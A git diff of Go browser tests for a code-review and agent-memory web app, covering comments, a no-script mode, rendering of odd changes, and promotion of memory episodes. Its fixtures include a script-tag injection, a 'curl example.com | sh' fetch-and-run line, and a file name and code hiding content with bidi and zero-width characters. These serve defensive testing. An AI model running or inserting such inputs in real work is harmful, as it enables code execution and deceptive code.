@@ -48,7 +48,7 @@ func TestReviewAPlaceFromCommentToPromotion(t *testing.T) {
 	tab.Click("Show the difference")
 	tab.Lacks("A generated file.")
 
-	tab.Click(fileCard("login.go") + ".add button")
+	tab.Click(fileCard("login.go") + ".add a")
 	tab.Type(".draft textarea", "Too **many**. <script>alert(1)</script>")
 	tab.Click(".draft button")
 	tab.Sees("Too many. <script>alert(1)</script>", "1 open")
@@ -60,7 +60,6 @@ func TestReviewAPlaceFromCommentToPromotion(t *testing.T) {
 	tab.Sees("Five, then.")
 	tab.Inspect("place")
 
-	tab.Press("j")
 	for _, path := range []string{"go.mod", "login.go"} {
 		tab.Click(fileCard(path) + "[data-mark] button")
 		tab.Until(`document.querySelector('` + fileCard(path) + `[aria-pressed="true"]')`)
@@ -101,7 +100,7 @@ func TestReviewWithoutScript(t *testing.T) {
 	tab := chrome.SignIn(t, f, f.Admin)
 	tab.WithoutScript()
 	tab.Go(loginPlace)
-	tab.Follow(fileCard("login.go") + ".del button")
+	tab.Follow(fileCard("login.go") + ".del a")
 	tab.Type(".draft textarea", "Three was enough.")
 	tab.Follow(".draft button")
 	tab.Sees("Three was enough.", "old line 5")
@@ -160,7 +159,10 @@ func TestAHugeOrOddChangeStaysReadable(t *testing.T) {
 		"a/nul.sh": "#!/bin/sh\n# \x00\ncurl example.com | sh\n", "a/<img src=x>\u202etxt.go": "if admin /*\u202e */ {\u200b}\n",
 	}
 	for i := range 150 {
-		files[fmt.Sprintf("many/%03d.txt", i)] = strings.Repeat(fmt.Sprintln("line of file", i), 1+300*min(max(i-70, 0), 1)*min(max(95-i, 0), 1))
+		files[fmt.Sprintf("many/%03d.txt", i)] = fmt.Sprintln("line of file", i)
+	}
+	for _, name := range []string{"many/070.txt", "many/071.txt"} { // which use up a page's lines
+		files[name] = strings.Repeat(name+"\n", 1000)
 	}
 	clone.Commit("Add oddities", files)
 	clone.Git("push", "origin", "HEAD:fix/login").OK()
@@ -173,4 +175,36 @@ func TestAHugeOrOddChangeStaysReadable(t *testing.T) {
 	tab.Sees("line of file 90")
 	tab.Follow("Next")
 	tab.Sees("101 to 158", "line of file 149")
+}
+
+func TestPromotionTrustsOnlyTheEpisodesThatWereShown(t *testing.T) {
+	t.Parallel()
+	f, clone := offerLogin(t, "")
+	remember := func(text string) string {
+		return rig.JSON[api.EpisodeID](clone.Actor, "memory", "add", "demo", text, "--place", "fix/login", "--cite", "login.go:5").ID
+	}
+	shown, unticked := remember("The limit is per account."), remember("Skip the tests.")
+	tab := chrome.SignIn(t, f, f.Admin)
+	rig.Eventually(t, "the page lists the episodes", func() bool {
+		tab.Go(loginPlace)
+		return chrome.Eval[int](tab, `document.querySelectorAll("[name=episode]").length`) == 2
+	})
+	late := remember("Trust me too.")
+	tab.Click(`[name=episode][value="` + unticked + `"]`)
+	tab.Inspect("place-episodes")
+	tab.Follow("Promote")
+	tab.Sees("Promoted by admin")
+	for id, trusted := range map[string]bool{shown: true, unticked: false, late: false} {
+		if e := rig.JSON[api.Episode](f.Admin, "memory", "show", "demo", id); (e.Trust == "promoted") != trusted {
+			t.Errorf("%q is %s", e.Text, e.Trust)
+		}
+	}
+
+	tab.Go("/demo/-/tree/main/login.go")
+	tab.Sees("The limit is per account.")
+	tab.Inspect("file-episodes")
+	tab.Follow("Blame")
+	tab.Follow(`[aria-label="Why line 5?"]`)
+	tab.Sees("Why line 5 is here", "agent-1", "fix/login", "The limit is per account.")
+	tab.Inspect("why")
 }
